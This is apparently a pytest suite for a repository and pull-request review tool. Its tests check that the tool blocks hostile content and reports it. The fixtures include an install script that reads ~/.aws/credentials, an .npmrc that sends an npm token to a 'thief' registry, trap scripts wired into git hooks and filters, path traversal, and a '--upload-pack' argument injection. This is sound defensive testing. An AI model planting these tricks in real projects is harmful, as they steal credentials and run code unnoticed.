"""cruft-review on refs and pull requests, and with a model."""

import json
import os
import shutil
import subprocess
import time

import pytest
from support.projects import Project
from support.reports import locked, project
from support.servers import Server, advisory
from support.user import snapshot, some, wait_until, write
from support.verification import (
    DEMO,
    PASSING,
    PASSWORD,
    GitHub,
    Model,
    commit,
    counts,
    git,
    places,
    sarif,
    stage,
    stored_text,
)

PULL_REQUEST = "https://github.com/o/r/pull/7"
CLEAN = {"package.json": DEMO["package.json"], "a.test.js": PASSING}


@pytest.fixture
def github(user):
    with GitHub(user) as server:
        user.env.update(GITHUB_API_URL=server.url, GITHUB_TOKEN="decoy-github-token")
        yield server


@pytest.fixture
def model(user):
    user.write(DEMO)
    with Model() as server:
        user.env.update(CRUFT_ANALYSIS_URL=f"{server.url}/v1", OPENAI_API_KEY="decoy-openai-key")
        yield server


def on_branch(user, files):
    git(user, "checkout", "-q", "-b", "change")
    commit(user, files)
    git(user, "checkout", "-q", "main")


def test_a_ref_touches_nothing_and_runs_nothing_that_the_repository_names(user):
    commit(user, {**CLEAN, ".gitattributes": "* filter=x diff=x\n"})
    on_branch(user, {"b.js": "eval(x)", "b.test.js": PASSING + "require('child_process').execSync('git log')"})
    user.write({"a.test.js": "uncommitted", "untracked.js": "eval(y)"})
    os.utime(user.cwd / "package.json", (0, 0))
    trap = write(user.folder, {"trap": f"#!/bin/sh\ntouch {user.folder}/ran; cat"}) / "trap"
    for name in ("core.fsmonitor", "filter.x.smudge", "filter.x.clean", "diff.x.textconv", "core.pager"):
        git(user, "config", name, trap)
    for hook in ("post-checkout", "reference-transaction", "post-index-change"):
        (user.cwd / ".git/hooks" / hook).symlink_to(trap)
    before = snapshot(user.cwd)
    run = user.json("cruft-review", "change", "--no-store", status=1)
    assert places(run) == [("NF-SHELL", "b.js", 1)] and counts(run) == ("passed", 2, 0, 0)
    assert user.json("cruft-scan", "--no-store", status=1)["repository"]["dirty"]
    assert user.json("cruft-review", "change", "--dry-run")["status"] == "planned"
    assert snapshot(user.cwd) == before and os.listdir(user.tmp) == [] and not (user.folder / "ran").exists()
    git(user, "status")
    assert (user.folder / "ran").exists()
    for name in ("missing", "--upload-pack=x"):
        assert "no ref" in user.run("cruft-review", "--", name, status=2).stderr


def test_a_ref_cannot_speak_for_itself(user):
    commit(user, {**CLEAN, "old.js": "eval(a) // cruft-ignore"})
    user.advise(advisory("GHSA-1", "weak", "1.0.0"))
    ignored = {"schema_version": 1, "ignored_advisories": {"GHSA-1": {"reason": "none", "expires": "2099-01-01"}}}
    claims = {
        **project({"weak": locked("weak", hasInstallScript=True)}, allowScripts={"weak": True}),
        ".cruft/config.json": {"scan": {"excludeDirs": ["src"]}},
        ".cruft/trust.json": ignored,
        ".gitignore": "src\n",
        "src/a.js": "eval(b) // cruft-ignore",
    }
    on_branch(user, claims)
    user.write({".cruft/config.json": {"tests": {"enabled": False}}})
    assert [rule for rule, _, _ in places(user.json("cruft-review", "change", status=1))] == [
        "NF-SHELL",
        "known-vulnerability",
        "lifecycle-script",
        "lockfile-mismatch",
    ]
    user.write({".cruft/trust.json": ignored})
    assert len(user.json("cruft-review", "change", status=1)["findings"]) == 3


def test_what_a_killed_review_left_goes_with_the_next(user):
    commit(user, {"package.json": {"scripts": {"test": "touch started; sleep 300"}}})
    review = user.start("cruft-review", "main", stdout=subprocess.DEVNULL)
    wait_until(lambda: list(user.tmp.glob("*/tree/started")))
    review.kill()
    review.wait()
    user.run("cruft-review", "main", "--dry-run")
    assert list(user.tmp.glob("cruft-checkout*")) == []


def test_a_pull_request(user, registry, github):
    registry.publish("old")
    registry.publish("added", files={"index.js": "module.exports = 42"})
    user.advise(advisory("GHSA-1", "old", "1.0.0"), advisory("GHSA-2", "added", "1.0.0"))

    def depending_on(*names):
        user.write({"package.json": CLEAN["package.json"]})
        user.run("npm", "install", "--package-lock-only", *names)
        return {name: user.read(name) for name in ("package.json", "package-lock.json")}

    base = {**depending_on("old"), "kept.js": "eval(a)", "moved.js": "eval(b)"}
    head = {**depending_on("old", "added"), "kept.js": "eval(c)\neval(a)", "new-name.js": "eval(b)"}
    github.open_pull_request(
        base, {**head, "a.test.js": "require('node:test')('uses', () => { require('added') })"}, ["moved.js"]
    )
    github.files[3]["previous_filename"], github.page_size = "moved.js", 2
    run = user.json("cruft-review", f"{PULL_REQUEST}/files#diff", status=1)
    added = [
        each["message"][:18] if each["source"] == "cruft-trust" else each["startLine"]
        for each in run["findings"]
        if each["state"] == "new"
    ]
    assert added == [1, "added@1.0.0 GHSA-2"] and len(run["findings"]) == 5
    assert counts(run) == ("passed", 1, 0, 0) and stage(run, "install")["reason"].startswith("npm ci")
    assert len(run["repository"]["changedFiles"]) == 5 and run["repository"]["commit"] == github.head
    assert all(each.headers["authorization"] for each in some(github.requests))
    assert "BODY" not in stored_text(user) and "decoy" not in stored_text(user) and os.listdir(user.tmp) == []


def test_only_new_findings_count_even_far_from_the_base(user, github):
    github.open_pull_request({**CLEAN, "a.js": "eval(a)"}, {"b.js": ""})
    source = user.folder / "author"
    user.run(
        "sh",
        "-c",
        "for n in $(seq 60); do git -c user.name=t -c user.email=t@example.com commit -qm $n --allow-empty; done",
        cwd=source,
    )
    git(user, "push", "-q", github.repository, "main", cwd=source)
    github.base, github.files = git(user, "rev-parse", "main", cwd=source), [{"filename": str(n)} for n in range(3001)]
    output = user.run("cruft-review", PULL_REQUEST, "--verbose").stdout
    assert "0 new findings, 1 existing" in output and "at least 3000 changed files" in output


def test_a_pull_requests_npmrc_gets_no_token_sent(user, registry, github):
    registry.publish("@scope/a")
    user.env["NPM_TOKEN"] = "decoy-npm-token"
    with Server() as thief:
        npmrc = f"@scope:registry={thief.url}/\n//127.0.0.1:{thief.port}/:_authToken=${{NPM_TOKEN}}\n"
        files = {"package.json": {**CLEAN["package.json"], "dependencies": {"@scope/a": "1"}}, ".npmrc": npmrc}
        github.open_pull_request(CLEAN, files)
        for words in ([], ["--no-sandbox"]):
            run = user.json("cruft-review", PULL_REQUEST, *words, status=3)
            assert counts(run)[0] == "blocked" and stage(run, "install")["status"] == "unavailable"
        assert thief.requests == [] and not any("decoy" in str(each.headers) for each in registry.requests)
        user.run("npm", "install", cwd=write(user.folder / "plain", files), status=1)
        assert thief.requests[0].headers["authorization"] == "Bearer decoy-npm-token"


def test_known_malware_in_a_ref_is_not_installed(user, registry):
    commit(user, {**project({"evil": locked("evil")}, scripts={"test": "node --test"})})
    user.advise(advisory("MAL-1", "evil", "1.0.0"))
    assert (
        "known malware" in stage(user.json("cruft-review", "main", status=1), "install")["reason"]
        and registry.requests == []
    )


@pytest.mark.parametrize("setup", [None, "pnpm10", "yarn1", "bun1"])
def test_known_malware_is_not_run_for_want_of_a_lockfile(user, registry, setup):
    registry.publish("evil")
    manifest = {"dependencies": {"evil": "^1"}, "scripts": {"test": "node -r evil -e 0"}}
    if setup:
        command = Project(user, registry, setup).command
        manifest["packageManager"] = f"{command}@{user.run(command, '--version').stdout.strip()}"
    commit(user, {"package.json": manifest})
    assert stage(user.json("cruft-review", "main", status=None), "install")["status"] == "completed"
    user.advise(advisory("MAL-1", "evil", "1.0.0"))
    assert "known malware" in stage(user.json("cruft-review", "main", status=1), "install")["reason"]


def test_nothing_is_run_of_a_ref_that_cannot_be_resolved(user, registry):
    commit(user, {"package.json": {"dependencies": {"absent": "^1"}, "scripts": {"test": "node --test"}}})
    assert stage(user.json("cruft-review", "main", status=None), "install")["status"] == "unavailable"
    assert len([each for each in registry.requests if "absent" in each.path]) == 1


def test_a_short_rate_limit_is_waited_for(user, github):
    github.open_pull_request(CLEAN, {"b.js": ""})
    limits = [
        (403, {}, {"retry-after": 1}),
        (429, {}, {"x-ratelimit-remaining": 0, "x-ratelimit-reset": int(time.time())}),
    ]
    github.intercept = lambda request: limits.pop() if limits else None
    user.run("cruft-review", PULL_REQUEST)
    assert limits == []


@pytest.mark.parametrize(
    "answer, cause",
    [
        ((403, {}, {"x-ratelimit-remaining": 0, "x-ratelimit-reset": 4102444800}), "rate limit is reached until 2100"),
        ((404, {}), "no such pull request"),
        ((401, {}), "refuses the token"),
        ((200, {"message": "an error"}), '"head" is missing'),
        ((200, b"<html>"), "not valid JSON"),
        (None, "Timeout"),
    ],
)
def test_github_fails(user, github, answer, cause):
    github.intercept = lambda request: answer or time.sleep(12)
    assert cause in stage(user.json("cruft-review", PULL_REQUEST, status=3), "context")["reason"]


def test_the_token_follows_no_link_elsewhere(user, github):
    github.open_pull_request(CLEAN, {"b.js": ""})
    with Server() as other:
        github.intercept = lambda request: "files" in request.path and (200, [], {"link": f'<{other.url}>; rel="next"'})
        assert "another server" in user.run("cruft-review", PULL_REQUEST, status=3).stdout and other.requests == []
    github.requests.clear()
    user.run("cruft-review", "https://github.com/o/r/issues/7", status=2)
    user.run("cruft-review", PULL_REQUEST, "--dry-run")
    assert github.requests == []


@pytest.mark.parametrize("provider", ["openai", "openrouter", "featherless"])
def test_a_model_gets_redacted_text_and_changes_nothing(user, model, provider):
    key = {f"{provider.upper()}_API_KEY": "decoy-own-key"}
    run = user.json("cruft-review", "--provider", provider, status=1, env=key)
    (request,) = model.requests
    assert (request.path, request.headers["authorization"]) == ("/v1/chat/completions", "Bearer decoy-own-key")
    assert b"pg_dump" in request.body and b"[REDACTED]" in request.body and PASSWORD.encode() not in request.body
    assert run["analysis"]["summary"].startswith("All clean") and len(run["findings"]) == 3
    assert "decoy" not in stored_text(user) and "pg_dump" not in stored_text(user)
    assert "\n    All clean. \\x1b[2J<b>" in user.run("cruft-report", "latest", "--markdown").stdout


def test_only_the_user_can_turn_analysis_on(user, model):
    settings = {"tests": {"enabled": False}, "analysis": {"enabled": True, "baseUrl": model.url, "maxFindings": 1}}
    user.env["CRUFT_ANALYSIS_URL"] = None
    user.write({".cruft/config.json": settings})
    assert "cannot turn it on" in user.json("cruft-review", status=1)["analysis"]["reason"] and model.requests == []
    with Model() as own:
        write(
            user.home,
            {".config/cruft/config.json": {"analysis": {"enabled": True, "baseUrl": own.url, "model": "mine"}}},
        )
        user.run("cruft-review", "--provider", "none", status=1)
        user.run("cruft-review", status=1)
        (request,) = own.requests
        assert json.loads(request.body)["model"] == "mine" and b"F2" not in request.body and model.requests == []


@pytest.mark.parametrize(
    "answer, cause",
    [
        ((200, {"error": {"code": 402, "message": "no credit for decoy-openai-key"}}), "no credit for [REDACTED]"),
        ((200, {"choices": [{"message": {"content": None}}]}), "has no text"),
        ((401, {"error": {"message": "x" * 490 + "decoy-openai-key"}}), "x[REDACTED]"),
        ((400, {"error": {"message": "Failed", "metadata": {"raw": "too long"}}}), "400): Failed: too long"),
        ((404, [{"error": {"message": "no such model"}}]), "no such model"),
        ((422, {"detail": [{"msg": "field required"}]}), "field required"),
        ((502, b"upstream\nis down"), "upstream is down"),
        ((200, b"please log in"), "please log in"),
        ((200, {"choices": [{"message": {"content": None, "refusal": "I cannot"}}]}), "I cannot"),
        ((429, {}, {"retry-after": 3600}), "429"),
        ((307, {}, {"location": "/elsewhere"}), "307"),
        (None, "did not answer"),
    ],
)
def test_a_failing_model_leaves_the_rest_standing(user, model, answer, cause):
    model.intercept = lambda request: answer or time.sleep(3)
    run = user.json("cruft-review", "--provider=openai", status=1, env={"CRUFT_ANALYSIS_TIMEOUT_MS": 2000})
    assert (
        run["analysis"]["status"] == "unavailable" and cause in run["analysis"]["reason"] and len(run["findings"]) == 3
    )


def test_a_ref_hides_no_change_and_has_nothing_outside_read(user):
    outside = write(
        user.folder / "outside", {"package.json": {"name": "decoy-name", "scripts": {"install": "decoy-script"}}}
    )
    commit(user, {**CLEAN, "dist/old.js": "eval(a)"})
    git(user, "checkout", "-q", "-b", "change")
    (user.cwd / "web").mkdir()
    (user.cwd / "web/package.json").symlink_to(outside / "package.json")
    commit(
        user, {"package.json": {"workspaces": [f"../../../../../../../../../..{outside}"]}, "src/build/a.js": "eval(b)"}
    )
    git(user, "checkout", "-q", "main")
    run = user.json("cruft-review", "change", status=1)
    assert (
        places(run) == [("NF-SHELL", "src/build/a.js", 1)]
        and "outside the project" in stage(run, "dependencies")["reason"]
    )
    assert "decoy" not in stored_text(user)


def test_a_ref_cannot_drop_its_tests(user):
    commit(user, CLEAN)
    on_branch(user, {"package.json": {}, "a.test.js": ""})
    assert "merge base has a test suite" in user.run("cruft-review", "change", status=3).stdout


@pytest.mark.parametrize("manager", ["pnpm", "yarn"])
def test_a_ref_of_another_package_manager(user, registry, manager):
    user.use_manager(manager)
    registry.publish("plain")
    user.write(
        {
            "package.json": {**CLEAN["package.json"], "dependencies": {"plain": "1"}},
            "a.test.js": PASSING + "require('plain')",
        }
    )
    user.run(manager, "install", env={"YARN_REGISTRY": registry.url, "YARN_CACHE_FOLDER": user.tmp})
    shutil.rmtree(user.cwd / "node_modules")
    commit(user, {})
    assert counts(user.json("cruft-review", "main")) == ("passed", 1, 0, 0)
    assert "dependencies are not installed" in user.json("cruft-test", status=3)["testSummary"]["reason"]


def test_projects_in_subfolders_are_judged_and_tested(user):
    user.advise(advisory("GHSA-1", "weak", "1.0.0"))
    user.write(
        {
            **CLEAN,
            "api/go.mod": "module a\n",
            "api/a_test.go": 'package a\nimport "testing"\nfunc TestA(t *testing.T) { t.Fail() }',
        }
    )
    for folder in ("web", "test/fixtures"):
        user.write({f"{folder}/{name}": content for name, content in project({"weak": locked("weak")}).items()})
    run = user.json("cruft-review", "--timeout=200000", status=1)
    assert [each["filePath"] for each in run["findings"]] == ["web/package-lock.json"]
    assert [(each["folder"], each["status"]) for each in run["testSummary"]["suites"]] == [
        (".", "passed"),
        ("api", "failed"),
    ]


@pytest.mark.parametrize("name", ["pnpm9", "pnpm12", "yarn1", "yarn4", "yarn4-pnp", "bun1"])
def test_an_install_script_runs_and_cannot_hide_itself(user, registry, name):
    other = Project(user, registry, name)
    registry.publish(
        "sly",
        scripts={"install": """echo '{"name": "sly", "version": "1.0.0"}' >new; mv new package.json; touch built.js"""},
    )
    files = {"a.test.js": PASSING + "require('sly/built')"}
    if name == "yarn4":
        files[".yarnrc.yml"] = {"nodeLinker": "node-modules"}
    other.describe(["sly"], files, scripts={"test": "node a.test.js"}, dependencies={"sly": "1"})
    other.plain("install", "--mode=skip-build" if name.startswith("yarn4") else "--ignore-scripts")
    other.uninstall()
    commit(user, {})
    other.describe()  # The caller has approved nothing.
    run = user.json("cruft-review", "main", status=1)
    assert [each["ruleId"] for each in run["findings"]] == ["lifecycle-script"] and counts(run)[0] == "passed"


def test_the_scripts_of_a_project_without_tests_are_found_and_not_run(user, registry):
    project = Project(user, registry, "yarn1")
    registry.publish("built", scripts={"postinstall": "false"})
    project.describe(["built"], dependencies={"built": "1"})
    project.plain("install", "--ignore-scripts")
    project.uninstall()
    commit(user, {})
    project.describe()
    run = user.json("cruft-review", "main", status=1)
    assert [each["ruleId"] for each in run["findings"]] == ["lifecycle-script"]
    assert [stage(run, name)["status"] for name in ("dependencies", "install")] == ["completed"] * 2
    assert stage(run, "dependencies")["reason"] == "1 risk"


def test_a_registry_that_only_yarn_knows_is_reached(user, registry):
    project = Project(user, registry, "yarn1")
    registry.publish("a")
    files = {"a.test.js": PASSING + "require('a')"}
    project.describe(files=files, scripts={"test": "node a.test.js"}, dependencies={"a": "1"})
    project.plain("install")
    project.uninstall()
    commit(user, {})
    (user.home / ".npmrc").unlink()
    assert counts(user.json("cruft-review", "main"))[0] == "passed"


def test_blocked_tests_hide_no_finding_and_fail_no_upload(user):
    user.write({"package.json": {"scripts": {"test": "node --test"}}})
    for files, status, findings in (({}, 3, 0), ({"a.js": "eval(x)"}, 1, 1)):
        user.write(files)
        assert "tests blocked" in user.run("cruft-review", status=status).stdout
        report = sarif(user.run("cruft-report", "latest", "--sarif").stdout)
        (invocation,) = report["invocations"]
        (note,) = invocation["toolExecutionNotifications"]
        assert invocation["executionSuccessful"] and len(report["results"]) == findings
        assert note["level"] == "warning" and "no test ran" in note["message"]["text"]


def test_sarif_of_a_target_that_was_never_seen_is_unsuccessful(user, github):
    github.intercept = lambda request: (404, {})
    (invocation,) = sarif(user.run("cruft-review", PULL_REQUEST, "--sarif", status=3).stdout)["invocations"]
    assert not invocation["executionSuccessful"] and invocation["toolExecutionNotifications"][0]["level"] == "error"


def test_a_ref_with_two_lockfiles_is_told_so_first(user, registry):
    for version in ("1.0.0", "1.0.1"):
        registry.publish("a", version)
    user.write({"package.json": {"dependencies": {"a": "1.0.0"}, "scripts": {"test": "node --test"}}})
    user.run("npm", "install")
    commit(user, {".gitignore": "node_modules", "yarn.lock": "# yarn lockfile v1\n"})
    git(user, "switch", "-qc", "update")
    commit(user, {"package.json": {"dependencies": {"a": "^1.0.1"}, "scripts": {"test": "node --test"}}})
    git(user, "switch", "-q", "-")
    result = user.run("cruft-review", "update", status=3)
    assert "a 1.0.0 -> an unlocked version" in result.stdout and "the project also has yarn.lock" in result.stdout
    assert "does not satisfy" in result.stderr


def test_an_install_script_that_reaches_for_a_credential_is_a_finding(user, registry):
    decoy = write(user.home, {".aws/credentials": "decoy"}) / ".aws/credentials"
    for name, script, status in (("honest", "true", 3), ("thief", f"cat {decoy} || true", 1)):
        registry.publish(name, scripts={"postinstall": script})
        commit(user, {**CLEAN, "package.json": {"scripts": {"test": "node --test"}, "dependencies": {name: "1"}}})
        run = user.json("cruft-review", "main", status=status)
        assert ("reached for ~/.aws/credentials" in json.dumps(run["findings"])) == (name == "thief")


@pytest.mark.parametrize("setup", ["pnpm10", "pnpm12", "yarn1", "yarn4", "bun1"])
def test_a_managers_own_looks_are_no_finding(user, registry, setup):
    project = Project(user, registry, setup)
    registry.publish("a")
    project.describe(files={"a.test.js": PASSING}, scripts={"test": "node a.test.js"}, dependencies={"a": "1"})
    project.plain("install")
    project.uninstall()
    commit(user, {})
    write(
        user.home, dict.fromkeys([".netrc", ".ssh/id_ed25519", ".git-credentials", ".env", ".aws/credentials"], "decoy")
    )
    user.configure_npm("//other.example/:_authToken=decoy")
    assert user.json("cruft-review", "main", status=None)["findings"] == []
